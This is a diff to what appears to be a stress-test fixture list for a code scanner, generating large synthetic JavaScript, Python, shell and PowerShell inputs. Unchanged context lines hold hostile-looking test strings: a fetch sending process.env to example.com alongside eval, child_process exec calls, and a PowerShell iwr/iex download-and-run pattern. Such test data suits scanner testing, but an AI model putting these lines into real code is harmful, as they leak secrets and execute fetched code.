@@ -22,6 +22,10 @@ export const SHAPES: Shape[] = [
   shape("calls that fan out", "a.js", 20_000, (n) => {
     return `${times(n, (i) => `function f${i}(x){f${i + 1}(x+"a/");f${i + 1}(x+"b/");fetch(x)}`)}f0(process.env)`;
   }),
+  shape("a bundle of many modules", "a.js", 30_000, (n) => {
+    const modules = times(n, (i) => `${i}:(m,e,r)=>{r(${i + 1});r(${i >> 1})}`, ",");
+    return `var t={${modules}};function r(i){var m={exports:{}};t[i](m,m.exports,r);return m.exports}r(0)`;
+  }),
   shape("many findings", "a.js", 50_000, (n) => "fetch('https://example.com',{body:process.env});eval(x);\n".repeat(n)),
   shape("many commands", "a.js", 10_000, (n) => times(n, (i) => `require("child_process").exec("ls ${i} | wc");`)),
   shape("white space", "a.js", 10_000, (n) => `${" ".repeat(400)}\n`.repeat(n)),
@@ -29,6 +33,7 @@ export const SHAPES: Shape[] = [
   shape("Python that does not parse", "a.py", 30_000, (n) => "def ( [ 'a' if : \n".repeat(n)),
   shape("shell, one long pipeline", "a.sh", 20_000, (n) => times(n, () => "cat a", " | ")),
   shape("shell that does not parse", "a.sh", 30_000, (n) => 'a "$( ${ `b <<E ( '.repeat(n)),
+  shape("shell, brackets left open", "a.sh", 20_000, (n) => 'a "$( ${ `b ( '.repeat(n)),
   shape("shell, a variable that doubles", "a.sh", 20_000, (n) => `a=xy\n${'a="$a$a"; echo $a > f\n'.repeat(n)}`),
   shape("PowerShell", "a.ps1", 30_000, (n) => "$a = \"$a$a' + ' iwr \"; iex $a\n".repeat(n)),
   shape("prose", "inline", 100_000, (n) => "Some (words) = that are not code.\n".repeat(n)),
